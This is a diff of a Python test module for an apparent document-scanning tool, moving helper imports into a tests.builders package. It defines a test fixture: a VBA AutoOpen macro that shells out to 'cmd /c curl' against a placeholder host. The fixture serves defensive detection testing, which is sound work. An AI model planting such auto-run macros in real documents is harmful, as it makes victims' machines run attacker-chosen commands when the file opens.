@@ -21,12 +21,12 @@ from blastcell.intake._readers._deobfuscation import simplified
 from blastcell.intake._readers._script_encoder import decoded_blocks
 from blastcell.intake._readers.notes import Notes, Source
 from blastcell.model.job import Options
-from tests import documents as made
-from tests.containers import as_zip
-from tests.documents import action, as_doc, as_docx, as_pdf, as_ppt, as_rtf, as_xls, as_xlsx, field, run, wide
+from tests.builders import documents as made
+from tests.builders.containers import as_zip
+from tests.builders.documents import action, as_doc, as_docx, as_pdf, as_ppt, as_rtf, as_xls, as_xlsx, field, run, wide
+from tests.builders.mail import as_msg, as_tnef, head, mail
 from tests.intake.taking import SCRIPT, read
 from tests.judging.reading import judged
-from tests.mail import as_msg, as_tnef, head, mail
 
 URL = "https://far.example/a"
 MACRO = f'Sub AutoOpen()\nShell "cmd /c curl {URL}"\nEnd Sub'
